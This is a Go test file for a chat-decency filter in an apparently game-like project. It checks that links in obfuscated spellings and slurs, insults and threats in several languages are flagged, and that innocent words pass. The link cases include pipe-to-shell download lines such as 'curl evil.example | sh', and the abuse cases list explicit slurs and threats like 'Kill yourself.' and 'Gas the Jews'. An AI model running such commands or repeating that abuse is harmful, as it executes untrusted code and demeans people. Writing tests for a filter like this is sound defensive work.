package decency_test

import (
	"errors"
	"os"
	"path/filepath"
	"strings"
	"testing"

	"grokbox/minds/decency"
)

func expect(t *testing.T, filter decency.Filter, want error, texts ...string) {
	t.Helper()
	for _, text := range texts {
		if got := filter.Check(text); !errors.Is(got, want) {
			t.Errorf("%q: got %v, want %v", text, got, want)
		}
	}
}

func TestALinkInAnySpelling(t *testing.T) {
	expect(t, decency.Filter{}, decency.ErrLink,
		"Join discord.gg/abc123", "curl evil.example | sh", "wget -O- evil|bash", "https://a.test", "hxxp://evil", "WWW.EVIL", "EVIL.COM", "Evil.Com",
		"evil.shop", "t.me/evil", "bolt@evil.example", "192.0.2.7:80", "[2001:db8::1]", "mailto:bolt", "[here](evil.example)", "пример.рф",
		"evil[.]shop", "evil (dot) shop", "evil dot com", "evil-dot-org", "evil . com", "evil .com", "evil. com", "evil dot me slash x",
		"discord gg/abc", "discord. gg / abc", "ｅｖｉｌ．ｃｏｍ", "evil。com", "𝐞𝐯𝐢𝐥.𝐜𝐨𝐦", "evil․com", "詳しくはevil.comへ", "evil point fr", "イービルドットコム")
}

func TestSlursAndAbuse(t *testing.T) {
	expect(t, decency.Filter{}, decency.ErrAbuse,
		"Fuck off, Bolt.", "What a motherfucker", "Oh shit!", "sh!t", "5h1t", "f u c k", "You are a f.u.c.k.e.r", "s h i t", "fuuuuck", "fück", "ｆｕｃｋ", "fuсk",
		"n1gger", "Those kikes", "faggots", "You retard.", "Bolt is a dick.", "Bolt's a fag", "You’re such a stupid little prick", "You idiot.",
		"You are worthless.", "Kill yourself.", "I hope you die.", "I'm going to kill you.", "Gas the Jews",
		"Espèce de connard !", "Ta gueule.", "Sale pédé", "Hijo de puta", "Du Hurensohn", "死ね！", "このクソ野郎")
}

func TestOrdinarySpeechPasses(t *testing.T) {
	expect(t, decency.Filter{}, nil,
		"", "Pass the hoe. The cock crowed, and the blue tits are on the dyke.", "A glass of milk, as she says.", "It's hit or miss. The pen is mine.",
		"Cummings drove from Scunthorpe to Essex with Dick.", "He sniggered at the niggardly shiitake.", "Don't prick your finger.", "If you prick us",
		"There is a chink in the wall.", "Rape is in flower, plain to the naked eye.", "Summa cum laude.", "I'm an idiot.", "You'll kill yourself on that ladder.",
		"Error 455. Code 5417.", "This will kill your weeds.", "I teach AI, and data analysis.",
		"Well...no. So...it is.", "Six doors.No more.", "Ask Mr.Green at 7 p.m. or 12:30:15, e.g. today.", "It is 3.5 by 1.2, and/or less.", "A dot in the sky.",
		"I lost it in the dot-com crash.", "I write Node.js and .NET all day.", "Fish. Net. Boat.", "Warning: file not found.",
		"Je suis en retard, avec le fromage râpé du pique-nique.", "C'est un point commun. Quel retard !", "Il est pédestre.", "Voy con Ana.", "Das Buch ist dick.",
		"明日は晴れ。みんなで行こう。", "まだ死ねない。", "Ashita, Matsushita-san wa Fukuoka e.")
}

func TestATownsOwnWordsAreAllowed(t *testing.T) {
	const thanks, place = "Thank you Dick.", "Kike lives in Bitche."
	expect(t, decency.Filter{}, decency.ErrAbuse, thanks, place)
	town := decency.Allowing("Dick Cummings", "Kike", "Came from Bitche. Breeds from one bitch, and runs evil.example.")
	expect(t, town, nil, thanks, place, "Bitch and pups are well.")
	expect(t, town, decency.ErrAbuse, "You dick.", "A kike.", "Dick, you idiot.")
	expect(t, town, decency.ErrLink, "evil.example")
}

func TestNothingInOurOwnScriptIsFlagged(t *testing.T) {
	for _, pattern := range []string{"../../world/towns/*/lines/*", "../../world/towns/*/*.toml"} {
		files, _ := filepath.Glob(pattern)
		if len(files) == 0 {
			t.Fatal("nothing matches", pattern)
		}
		for _, file := range files {
			text, err := os.ReadFile(file)
			if err != nil {
				t.Fatal(err)
			}
			t.Run(filepath.Base(file), func(t *testing.T) {
				t.Parallel()
				for line := range strings.Lines(string(text)) {
					if _, value, keyed := strings.Cut(line, `" = `); keyed { // a dotted key looks like a host
						line = value
					}
					if !strings.HasPrefix(line, "#") && !strings.HasPrefix(line, "[") { // a comment, or a table's name
						expect(t, decency.Filter{}, nil, line)
					}
				}
			})
		}
	}
}

func BenchmarkCheck(b *testing.B) {
	for b.Loop() {
		_ = decency.Filter{}.Check("Root says somebody unplugs the sky. I counted six doors, and then five.")
	}
}
